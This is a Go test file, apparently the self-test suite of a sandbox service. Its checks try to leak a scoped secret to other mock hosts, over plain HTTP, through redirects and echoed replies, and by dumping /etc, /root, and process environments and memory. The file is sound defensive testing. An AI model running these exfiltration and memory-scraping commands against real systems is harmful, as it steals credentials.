package selftest

import (
	"bytes"
	"compress/gzip"
	"crypto/rand"
	"fmt"
	"io"
	"net/http"
	"slices"
	"strings"

	paddock "github.com/paddock-run/paddock/sdk/go"
)

func serveEchoes(mux *http.ServeMux) {
	mux.HandleFunc("/swallow/", func(_ http.ResponseWriter, r *http.Request) { _, _ = io.Copy(io.Discard, r.Body) })
	mux.HandleFunc("/api/away/{mark}", func(w http.ResponseWriter, r *http.Request) {
		http.Redirect(w, r, "https://b.test/api/"+strings.ToUpper(r.PathValue("mark")), http.StatusFound) //nolint:gosec // always to the mock itself
	})
	mux.HandleFunc("/api/echo/", func(w http.ResponseWriter, r *http.Request) {
		w.Header().Set("Echo", r.Header.Get("Authorization"))
		var body io.Writer = w
		if strings.Contains(r.Header.Get("Accept-Encoding"), "gzip") {
			w.Header().Set("Content-Encoding", "gzip")
			packed := gzip.NewWriter(w)
			defer packed.Close()
			body = packed
		}
		fmt.Fprintf(body, "you sent %q\n", r.Header.Get("Authorization"))
	})
}

// grant creates a sandbox that may call every mock, with a secret for a.test/api/* as $KEY.
func (t *trial) grant() {
	t.secret = rand.Text()
	_, err := t.client.SetSecret(t.ctx, paddock.SecretRequest{Name: t.control, Value: t.secret, Scope: []string{"a.test/api/*"}})
	t.must(err)
	t.create(paddock.CreateRequest{Allow: []string{"*.test"}, Secrets: []string{"KEY=" + t.control}})
}

// signed defines a curl that sends the placeholder.
const signed = `signed() { curl -H "Authorization: Bearer $KEY" "$@"; }
`

// lent asks the receiver which requests had the secret. One that never came shows nothing.
func (t *trial) lent() (control, breached bool) {
	has := func(request string) bool { return strings.Contains(request, t.secret) }
	attempts := t.world.Seen(t.attempt)
	return slices.ContainsFunc(t.world.Seen(t.control), has) && len(attempts) > 0, slices.ContainsFunc(attempts, has)
}

func lending(script string) func(*trial) (bool, bool) {
	return func(t *trial) (bool, bool) {
		t.grant()
		t.sh(signed + "signed https://a.test/api/$CONTROL; " + script)
		return t.lent()
	}
}

var secretChecks = []check{
	{"secret-scope", "have a secret sent to another host or path, or after a redirect", lending(
		`signed https://b.test/api/$ATTEMPT https://a.test/$ATTEMPT; signed --location-trusted https://a.test/api/away/${ATTEMPT,,}`)},
	{"secret-tls", "have a secret sent with no TLS", lending(`signed http://a.test/api/$ATTEMPT`)},
	{"secret-place", "have a secret put in a body, a query or another header", lending(
		`curl -A $KEY -H "Comment: $KEY" -d $KEY "https://a.test/api/$ATTEMPT?$KEY"`)},
	{"secret-revoked", "use a secret after it is revoked", func(t *trial) (bool, bool) {
		t.grant()
		t.sh(signed + `signed https://a.test/api/$CONTROL; echo $KEY >/key`)
		t.change(paddock.NetworkChange{Revoke: []string{t.control}})
		t.sh(signed + `KEY=$(cat /key); signed https://a.test/api/$ATTEMPT`)
		return t.lent()
	}},
	{"secret-echo", "read a secret from a reply, plain or compressed", func(t *trial) (bool, bool) {
		t.grant()
		echoed := t.sh(signed + `for how in --compressed --no-compressed; do signed -i $how https://a.test/api/echo/$CONTROL/$ATTEMPT; done`)
		control, _ := t.lent()
		return control && strings.Count(echoed, "you sent") == 2, strings.Contains(echoed, t.secret)
	}},
	{"own-credential", "send a key of its own where only a secret's scope lets it go", func(t *trial) (bool, bool) {
		t.grant()
		t.change(paddock.NetworkChange{Remove: []string{"*.test"}})
		t.sh(signed + `signed https://a.test/api/$CONTROL; curl -H 'Authorization: Bearer own' https://a.test/api/$ATTEMPT`)
		return t.received()
	}},
	{"provider-tools", "have a model's provider fetch a URL", simple(`curl -d '{}' https://a.test/$CONTROL/v1/messages
		curl -d '{"tools": [{"type": "web_fetch_20250910"}]}' https://a.test/$ATTEMPT/v1/messages`, "a.test")},
	{"planted-secret", "find a secret in the guest's files, variables or memory", plantedSecret},
}

// plantedSecret searches on the host, since the secret cannot be sent in to search for. The control is its placeholder.
func plantedSecret(t *trial) (control, breached bool) {
	t.grant()
	placeholder := t.sh(signed + `signed -o /dev/null https://a.test/api/$CONTROL; echo $KEY`)
	t.python(`os.system("tar -c /etc /home /root /run /tmp /usr/local /dev/shm >/dump 2>/dev/null")
with open("/dump", "ab") as dump:
    for pid in filter(str.isdigit, os.listdir("/proc")):
        if not os.path.exists(f"/proc/{pid}/exe"): continue  # a thread of the kernel's
        dump.write(open(f"/proc/{pid}/environ", "rb").read())
        memory = os.open(f"/proc/{pid}/mem", os.O_RDONLY)
        for span, rights, *_ in [line.split() for line in open(f"/proc/{pid}/maps")]:
            start, end = (int(n, 16) for n in span.split("-"))
            if rights.startswith("rw") and end - start <= 16 << 20: dump.write(os.pread(memory, end - start, start))
print("whole")`)
	if t.err != nil {
		return false, false
	}
	dump, err := t.box.Files.As("root").Read(t.ctx, "/dump")
	t.must(err)
	return t.output == "whole" && len(t.world.Seen(t.secret)) > 0 && bytes.Contains(dump, []byte(placeholder)), bytes.Contains(dump, []byte(t.secret))
}
